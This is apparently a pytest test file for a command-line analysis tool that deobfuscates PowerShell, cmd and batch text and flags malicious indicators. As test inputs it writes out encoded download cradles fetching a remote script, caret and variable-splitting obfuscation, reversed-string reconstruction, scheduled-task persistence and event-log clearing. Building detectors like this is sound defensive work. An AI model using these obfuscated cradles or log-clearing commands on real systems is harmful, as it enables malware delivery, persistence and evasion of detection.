import base64
import json
import subprocess
import textwrap
from random import Random

import pytest

from tests.support import CRADLE, program
from whyflag.text.files import decode_text
from whyflag.text.languages import read_document
from whyflag.text.windows.arguments import split_arguments

URL = "http://192.0.2.7/a.ps1"
ENCODED = base64.b64encode(CRADLE.encode("utf-16-le")).decode()
BACKWARDS = f"powershell -e {ENCODED}"[::-1]


def urls(text):
    return [each.value for each in read_document(text, "powershell").indicators if each.kind == "url"]


@pytest.mark.parametrize(
    ("line", "arguments"),
    [
        ('"a b c" d e', ["a b c", "d", "e"]),
        (r'"ab\"c" "\\" d', ['ab"c', "\\", "d"]),
        (r'a\\\b d"e f"g h', [r"a\\\b", "de fg", "h"]),
        (r'a\\\\"b c" d', [r"a\\b c", "d"]),
        ('a"b"" c d', ['ab" c d']),
        ('"& """a.ps1""" -x" y', ['& "a.ps1" -x', "y"]),
    ],
)
def test_arguments_are_split_as_the_c_runtime_does(line, arguments):
    assert [each.text for each in split_arguments(line)] == arguments


def test_arguments_are_split_as_dotnet_does():
    random = Random(0)
    lines = ["".join(random.choices('""\\ a', k=random.randint(1, 12))) for _ in range(150)]
    script = """foreach ($line in $input | ConvertFrom-Json) {
        $start = [Diagnostics.ProcessStartInfo]::new('printf', "[%s] x $line")
        $start.RedirectStandardOutput = $true
        [Diagnostics.Process]::Start($start).StandardOutput.ReadToEnd()
    }"""
    theirs = subprocess.check_output(
        [program("pwsh"), "-NoProfile", "-c", script], input=json.dumps(lines), text=True
    )
    ours = ["".join(f"[{each.text}]" for each in split_arguments(f"x {line}")) for line in lines]
    assert ours == theirs.splitlines()


@pytest.mark.parametrize(
    "line",
    [
        f'powershell -c "echo \\"step #2\\"; {CRADLE}"',
        f"powershell -w # -enc {ENCODED}",
        f"pcalua.exe -a cmd /c rem # & pwsh -e {ENCODED}",
        f'D:\\tools\\update.exe -noni -e "{" ".join(textwrap.wrap(ENCODED, 5))}"',
        f'cmd /c "set a=power&& set b=shell -e {ENCODED}&& call %a%%b%"',
        f'cmd /v:on /c "set x={BACKWARDS}&&for /l %i in ({len(ENCODED) + 13},-1,0) do '
        'set y=!y!!x:~%i,1!&&if %i==0 call %y:~3%"',
        f'schtasks /create /tn a /sc daily /tr "powershell -e {ENCODED}"',
    ],
    ids=lambda line: line[:20],
)
def test_the_code_on_a_command_line_is_found(powershell, line):
    result = powershell.explain(line)
    assert (result.verdict, URL in [each.value for each in result.indicators]) == ("malicious", True)


@pytest.mark.parametrize("line_end", ["\n", "\r\n", " "])
def test_an_encoded_command_is_whole_at_any_width(line_end):
    wrapped = {width: line_end.join(textwrap.wrap(ENCODED, width)) for width in range(1, 130)}
    assert [width for width, each in wrapped.items() if urls(f"powershell -enc {each}") != [URL]] == []


def test_carets_change_nothing():
    random, line = Random(0), f"powershell -nop -enc {ENCODED}"
    for share in (0.02, 0.3, 1):
        assert urls("cmd /c " + "".join("^" * (random.random() < share) + each for each in line)) == [URL]


def test_a_batch_files_unset_variables_are_empty():
    assert urls("@echo off\r\nc%q%ur%q%l ht%q%tp%q%://a%q%.example/b") == ["http://a.example/b"]
    assert urls("@echo off\r\ncurl http://a.example/%name%/b") == ["http://a.example/%name%/b"]


def test_a_program_that_could_not_be_worked_out_is_reported():
    line = """cmd /c for /f "tokens=2" %a in ('dir') do {}"""
    assert [len(read_document(line.format(body), "powershell").unread) for body in ("%a", "echo %a")] == [
        1,
        0,
    ]


def test_cmd_inside_a_script_is_read_once():
    document = read_document("$name = 'a'\ncmd /c \"who^ami > $name.txt\"", "powershell")
    assert document.unread == []
    assert "whoami" in [each.name for each in document.actions]


@pytest.mark.parametrize(
    ("text", "language"),
    [
        ("Get-Date", "powershell"),
        ("powershell.exe -c Get-Date", "powershell"),
        ("@echo off\r\npowershell -c hostname", "powershell"),
        ("svchost.exe -k netsvcs", "command-line"),
        ("@echo off\r\ndir", "batch"),
        ("cat a.txt > /dev/null", "Bash"),
    ],
)
def test_the_text_decides_its_language(powershell, text, language):
    assert powershell.explain(text, top_k=0).language == language


@pytest.mark.parametrize("padding", ["", " "], ids=["even", "odd"])
def test_a_batch_file_behind_a_false_byte_order_mark_is_read(powershell, padding):
    data = b"\xff\xfe" + f"&cls\r\nwevt%none%util cl Setup{padding}\r\n".encode()
    assert [each.id for each in powershell.explain(decode_text(data)).behaviours] == ["clear-event-log"]


@pytest.mark.parametrize("launcher", ["powershell", "conhost --headless powershell"])
def test_a_pipe_on_powershells_own_line_is_powershells(launcher):
    assert urls(f"{launcher} ('http://a.exa','mple/b') -join '' | % {{ irm $_ }}") == ["http://a.example/b"]
